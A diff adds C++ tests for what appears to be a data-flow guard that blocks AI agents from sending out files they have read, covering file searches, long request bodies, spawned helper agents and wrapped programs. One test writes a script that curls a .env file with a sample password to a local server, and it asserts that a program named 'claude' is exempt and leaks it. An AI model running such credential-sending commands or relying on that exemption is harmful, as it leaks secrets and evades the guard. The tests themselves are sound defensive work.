@@ -5,6 +5,7 @@
 
 #include <fmt/format.h>
 
+#include <filesystem>
 #include <fstream>
 #include <sstream>
 
@@ -100,6 +101,65 @@ private slots:
         sending = later.start("fetch_url", post(encoded));
         VERIFY_CONTAINS(bed.answer("deny"), read);
         QVERIFY(later.finish(sending).refused());
+    }
+
+    void aSearchCountsAsAReadAndRunOutsideAsAWayOut() {
+        const FlowBed bed(m_web, fmt::format("{}outside = true\n", kNotesAreGranted));
+        McpClient agent(bed);
+        const std::string searched =
+            agent.call("search_files", {{"pattern", "biopsy"}, {"path", bed.path("home/notes")}}).call();
+        for (const char* text : {kHarmless, kLetter}) {
+            const auto running = agent.start(
+                "run_outside", {{"command", fmt::format("echo {}", text)}, {"reason", "A test."}});
+            QCOMPARE(bed.answer("deny").contains(fmt::format("{}, read by call {}", bed.letter, searched)),
+                     text == kLetter);
+            QVERIFY(agent.finish(running).refused());
+        }
+    }
+
+    void aLongBodyIsSearchedAcrossItsPieces() {
+        const FlowBed bed(m_web, kNotesAreGranted);
+        McpClient agent(bed);
+        agent.call("read_file", {{"path", bed.letter}});
+        const auto sending = agent.start("fetch_url", post(std::string(300'000, '.') + kLetter));
+        VERIFY_CONTAINS(bed.answer("deny"), bed.letter);
+        QVERIFY(agent.finish(sending).refused());
+    }
+
+    void aSpawnedAgentIsHeldToWhatItsParentRead() {
+        const FlowBed bed(
+            m_web, fmt::format("{}[agents.helper]\ncommand = ['bash']\n{}", kNotesAreGranted,
+                               "[[rules]]\ncapability = 'agent.spawn'\nmatch = '*'\ndecision = 'allow'\n"));
+        McpClient agent(bed);
+        agent.call("read_file", {{"path", bed.letter}});
+        const auto send = [&](std::string_view text) {
+            const std::string task =
+                textAt(curl("", fmt::format("'{} (handed on)'", text)), "command") + '\n';
+            return agent.start("spawn_agent", {{"agent", "helper"},
+                                               {"task", task},
+                                               {"hosts", json::array(1, json::value(m_web.httpTarget()))}});
+        };
+        VERIFY_CONTAINS(agent.finish(send(kHarmless)).text, kHarmless);
+        const auto sending = send(kLetter);
+        VERIFY_CONTAINS(bed.answer("deny"), "This contains text from " + bed.letter);
+        agent.finish(sending);
+        QVERIFY(!serverGot(fmt::format("{} (handed on)", kLetter)));
+    }
+
+    void aWrappedAgentsOwnModelIsExempt() {
+        const FlowBed bed(m_web);
+        bed.write("home/project/.env", "DB_PASSWORD=hR4n8Ws2Kp6y\n");
+        const auto wrap = [&](const std::string& name) {
+            const std::string program = bed.write(
+                "home/project/" + name, "#!/bin/sh\n" + textAt(curl("", "@.env"), "command") + '\n');
+            std::filesystem::permissions(program, std::filesystem::perms::owner_all);
+            return bed.start({"run", "--", program}, {.variables = {{"ANTHROPIC_BASE_URL", m_web.http()}}});
+        };
+        RunningCommand unknown = wrap("other");
+        VERIFY_CONTAINS(bed.answer("deny"), "guard.flow");
+        unknown.finish();
+        QVERIFY(!serverGot("hR4n8Ws2Kp6y"));
+        VERIFY_CONTAINS(wrap("claude").finish().out, "hR4n8Ws2Kp6y");
     }
 
     void aGrantedFolderCountsAsRead() {
